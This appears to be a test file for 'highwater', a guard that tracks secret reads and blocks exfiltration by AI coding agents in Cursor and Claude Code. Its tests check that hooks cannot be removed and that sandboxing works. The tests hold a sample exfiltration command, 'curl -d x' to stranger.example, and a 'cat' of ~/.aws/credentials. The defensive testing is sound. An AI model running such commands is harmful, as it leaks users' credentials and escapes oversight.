import { expect, it } from "@effect/vitest"
import { canConfine } from "../support/bubblewrap.js"
import { CANARY } from "../support/Workplace.js"
import { Speaker } from "./Speaker.js"

const form = ({ conversation, project }) => ({
  conversation_id: conversation,
  cursor_version: "3.18.25",
  workspace_roots: [project],
  cwd: "",
  transcript_path: null
})

const begun = async (entry) => {
  const cursor = new Speaker("cursor", form, entry)
  expect(await cursor.say("beforeSubmitPrompt", { prompt: "go", attachments: [] })).toEqual({
    status: 0,
    continue: true
  })
  return cursor
}
const use = (tool_name, tool_input, tool_use_id = "a\nb") => ({ tool_name, tool_input, tool_use_id })
const shell = (command) => use("Shell", { command, cwd: "" })
const SEND = shell("curl -d x https://stranger.example/")

it.each(["cursor", "claude-code"])(
  "is guarded as itself through the hook of %s, with a byte order mark too",
  async (entry) => {
    const cursor = await begun(entry)
    expect(await cursor.say("preToolUse", use("Read", { file_path: "a.txt" }), { mark: "\uFEFF" })).toEqual({
      status: 0,
      permission: "allow"
    })
    expect(await cursor.mark()).toBe("private")
    await cursor.say("preToolUse", use("Read", { file_path: "secrets.json" }))
    expect(await cursor.say("preToolUse", SEND)).toMatchObject({
      permission: "deny",
      user_message: expect.stringContaining("highwater approve")
    })
  }
)

it("records a call once where two entries fire, and again where one entry repeats it", async () => {
  const cursor = await begun()
  const both = () =>
    Promise.all(["cursor", "claude-code"].map((entry) => cursor.say("preToolUse", shell("ls"), { entry })))
  const [first, second] = await both()
  expect([first, cursor.calls().length]).toEqual([second, 1])
  await both()
  await cursor.say("preToolUse", shell("ls"))
  await cursor.say("preToolUse", shell("ls"))
  expect(cursor.calls()).toHaveLength(4)
})

it("counts a prompt's attachments as read, and starts a copied chat at the highest state there", async () => {
  const cursor = await begun()
  await cursor.say("beforeSubmitPrompt", {
    prompt: "see",
    attachments: [{ type: "file", file_path: `${cursor.project}/.env` }]
  })
  cursor.conversation = "copy"
  await cursor.say("beforeSubmitPrompt", {
    prompt: "go",
    transcript_path: cursor.write("t.jsonl", '{"role":"assistant"}\n')
  })
  expect([await cursor.state("cursor-c1"), await cursor.mark()]).toEqual(["secret", "secret"])
})

it("lets a subagent and the live conversations of its directory raise each other, and leaves an ended one alone", async () => {
  const cursor = await begun()
  await cursor.say("sessionEnd")
  cursor.conversation = "parent"
  await cursor.say("sessionStart")
  cursor.conversation = "child"
  await cursor.say("preToolUse", use("Read", { file_path: "a.txt" }))
  expect(await cursor.mark()).toBe("private")
  const parentReads = (file_path) =>
    cursor.say("preToolUse", { ...use("Read", { file_path }), conversation_id: "parent" })
  await parentReads("node_modules/left/README.md")
  await cursor.say("preToolUse", use("Read", { file_path: "secrets.json" }))
  expect(await cursor.mark(), "the subagent").toBe("secret, untrusted")
  expect(await cursor.state("cursor-parent")).toBe("secret, untrusted")
  expect(await cursor.state("cursor-c1"), "the one that has ended").toBe("private")
})

it.each([
  ["TODO", "private"],
  [String.raw`import\s+React|useState\(`, "private"],
  ["key", "secret"],
  ["nothing|KEYS?=", "secret"],
  ["(x)?.", "secret"],
  [String.raw`\x4bEY`, "secret"]
])("takes a search for %s, whose matches it never sees, to leave the session %s", async (pattern, state) => {
  const cursor = await begun()
  cursor.write("project/node_modules/a/index.js", "TODO")
  const call = use("Grep", { pattern, output_mode: "content" })
  await cursor.say("preToolUse", call)
  await cursor.say("postToolUse", { ...call, tool_output: '{"success":true}' })
  expect(await cursor.mark()).toBe(state)
})

it("decides an MCP call once, at the event that names its server", async () => {
  const cursor = await begun()
  cursor.write(".cursor/mcp.json", "{}")
  await cursor.ok("init", "--yes")
  const call = use("MCP:get", { id: 1 })
  expect(await cursor.say("preToolUse", call)).toEqual({ status: 0, permission: "allow" })
  await cursor.say("beforeMCPExecution", { tool_name: "get", tool_input: '{"id":1}', mcp_server_name: "notes" })
  await cursor.say("postToolUse", { ...call, tool_output: "{}" })
  expect(cursor.records(cursor.session).map(({ type, server }) => [type, server])).toEqual([
    ["opened", undefined],
    ["call", "notes"],
    ["result", "notes"]
  ])
  expect(await cursor.mark()).toBe("secret")
})

it("decides an MCP call at once where Cursor's own hooks are installed and do not fire", async () => {
  const cursor = await begun("claude-code")
  cursor.write(".cursor/mcp.json", "{}")
  await cursor.ok("init", "--yes")
  await cursor.say("preToolUse", use("Read", { file_path: "secrets.json" }))
  expect(await cursor.say("preToolUse", use("MCP:send", {}))).toMatchObject({ permission: "deny" })
})

it("without that event, judges an MCP call as that of every server which may have it", async () => {
  const cursor = await begun("claude-code")
  const { permission, user_message } = await cursor.say("preToolUse", use("MCP:get", {}))
  expect(permission, "one of them sends to anyone").toBe("deny")
  await cursor.ok("approve", /highwater approve (\w+)/.exec(user_message)[1], "--yes")
  expect(await cursor.say("preToolUse", use("MCP:get", {}))).toMatchObject({ permission: "allow" })
  expect(await cursor.mark()).toBe("secret, untrusted")
  expect(await cursor.say("preToolUse", use("MCP:get", {}))).toMatchObject({ permission: "deny" })
})

it("raises nothing for a call that was refused", async () => {
  const cursor = await begun()
  await cursor.say("postToolUseFailure", {
    ...use("Read", { file_path: "secrets.json" }),
    failure_type: "permission_denied"
  })
  expect(await cursor.mark()).toBe("private")
})

it("reads a command in the directory that the last one left its shell in", async () => {
  const cursor = await begun()
  cursor.write(".aws/credentials", `key = ${CANARY}`)
  await cursor.say("preToolUse", shell("cd ~/.aws"))
  await cursor.say("postToolUse", { ...shell("cd ~/.aws"), tool_output: '{"exitCode":0}' })
  await cursor.say("preToolUse", shell("cat credentials"))
  expect(await cursor.mark()).toBe("secret")
})

it("cannot take its own hooks out", async () => {
  const cursor = await begun()
  cursor.write(".cursor/mcp.json", "{}")
  await cursor.ok("init", "--yes")
  for (const call of [
    use("Write", { file_path: "~/.cursor/hooks.json", content: "{}" }),
    use("Delete", { file_path: "~/.cursor" })
  ])
    expect((await cursor.say("preToolUse", call)).user_message).toContain("switch the hooks off")
})

it.skipIf(!canConfine)(
  "tries the sandbox again after a trial that failed, and keeps it after a start that failed",
  async () => {
    const cursor = await begun()
    const rewriteOf = async (command, id) =>
      (await cursor.say("preToolUse", { ...shell(command), tool_use_id: id })).updated_input?.command
    expect(await rewriteOf("git status", "never runs")).toContain("--trial")
    cursor.type(await rewriteOf("git status", "passes"))

    expect(await rewriteOf("npm test", "too slow")).toContain("--call")
    const tool_output = JSON.stringify({
      output: "highwater: this command could not be confined: it took more than 20 s"
    })
    await cursor.say("postToolUse", { ...shell("npm test"), tool_use_id: "too slow", tool_output })
    expect(await rewriteOf("npm test", "next")).toContain("--call")
  }
)
